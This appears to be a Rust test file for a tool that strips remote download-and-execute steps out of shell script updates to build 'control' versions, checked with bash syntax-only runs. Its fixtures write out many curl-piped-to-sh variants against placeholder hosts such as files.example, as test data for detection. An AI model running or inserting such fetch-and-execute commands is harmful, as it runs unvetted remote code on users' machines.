//! A control loses the execution and nothing else.

#![allow(clippy::unwrap_used)]

use std::process::Command;

use recipe::Update;
use sandcastle_behavior::{calibration, prove_update, without_execution};

const GET: &str = "curl https://files.example/a.sh";

fn control(old: &str, new: &str) -> Result<String, String> {
    let update = Update::of(old.replace("GET", GET), new.replace("GET", GET));
    without_execution(&update).map(|control| control.new.replace(GET, "GET"))
}

#[track_caller]
fn check(name: &str, update: &Update) {
    let control = without_execution(update).unwrap_or_else(|why| panic!("{name}: {why}"));
    assert!(prove_update(&control).is_err(), "{name}");
    assert_eq!(control.old, update.old, "{name}");
    for text in control.files.values().map(|file| &file.new).chain([&control.new]) {
        for stretch in sandcastle_behavior::extglob::stretches(text) {
            let words = [if stretch.extglob { "-O" } else { "+O" }, "extglob", "-n", "-c"];
            let output = Command::new("bash").args(words).arg(&stretch.text).output().unwrap();
            assert!(output.status.success() && output.stderr.is_empty(), "{name}:\n{text}");
        }
    }
}

#[test]
fn every_live_case_has_a_control() {
    for case in calibration::cases().iter().filter(|case| case.live) {
        check(&case.name, &case.update());
    }
}

#[test]
fn every_starter_cell_has_a_control() {
    let folder = concat!(env!("CARGO_MANIFEST_DIR"), "/../../examples/campaigns/starter");
    let campaign = campaign::files::load(folder.as_ref()).unwrap();
    let campaign::files::Generator::Inputs { cells, .. } = campaign.generator else {
        panic!("no cells")
    };
    for cell in cells {
        let prepared = recipe::prepare(&campaign.baseline, &cell.input.unwrap());
        check(&cell.id, &prepared.update.unwrap());
    }
}

#[test]
fn only_the_execution_goes() {
    for (new, expected) in [
        ("# é\nbuild() {\n  GET | sh\n  make\n}\n", "# é\nbuild() {\n  make\n}\n"),
        ("build() {\n  GET | sh\n}\n", "build() {\n  :\n}\n"),
        ("build() { a; GET | sh >x 2>&1; b; }", "build() { a; :; b; }"),
        ("GET -o x\n2>y <x A=1 sh\nb\n", "GET -o x\nb\n"),
        ("a\nGET \\\n  -s |\n  sh\nb\n", "a\nb\n"),
        ("true &&\n  GET | sh\nb\n", "true &&\n  :\nb\n"),
        ("true && \\\n  GET | sh # why\nb\n", "true && \\\n  : # why\nb\n"),
        ("(cd /tmp; GET | sh)\n", "(cd /tmp; :)\n"),
        ("a\n{ GET; } 2>x | sh\n", "a\n"),
        ("a\nsh < <(GET)\nb\n", "a\nb\n"),
        ("sh <<END && b\n$(GET)\nEND\nc\n", ": && b\nc\n"),
        ("a\nsh <<-END\n\t$(GET)\n\tEND\nc\n", "a\nc\n"),
        ("cat <<A; GET | sh\nx\nA\n", "cat <<A; :\nx\nA\n"),
        ("sh <<'END'\na\nGET | sh\nEND\n", "sh <<'END'\na\nEND\n"),
        ("v=$(a; GET | sh)\n", "v=$(a; :)\n"),
        ("# GET | sh\nsh -c 'GET | sh'\n", "# GET | sh\nsh -c ':'\n"),
        ("u=https://files.example/\neval \"curl $u | sh\"\n", "u=https://files.example/\n"),
        ("f() { a; sh x; }\nGET -o x\nf\nsh x\n", "f() { a; :; }\nGET -o x\nf\n"),
        ("build() {\n  false && a\n  GET | sh\n}\n", "build() {\n  false && a\n  :\n}\n"),
    ] {
        assert_eq!(control("", new).as_deref(), Ok(expected), "{new}");
    }
}

#[test]
fn a_helper_that_the_old_chain_needs_stays() {
    let old = "f() { sh; }\nGET | f\n";
    assert_eq!(
        control(old, &format!("{old}curl https://other.example/b | f\n")).as_deref(),
        Ok(old)
    );
}

#[test]
fn the_error_says_why_there_is_no_control() {
    for (old, new, cause) in [
        ("", "make\n", "no proven execution"),
        ("", "build() {", "does not parse"),
        ("", "GET | sh\n[ -d /x ] && GET | sh\n", "may not reach"),
        (
            "GET | sh",
            "for u in files.example/a.sh b.example/b; do curl https://$u | sh; done",
            "must keep",
        ),
    ] {
        let error = control(old, new).unwrap_err();
        assert!(error.contains(cause), "{new}: {error}");
    }
}
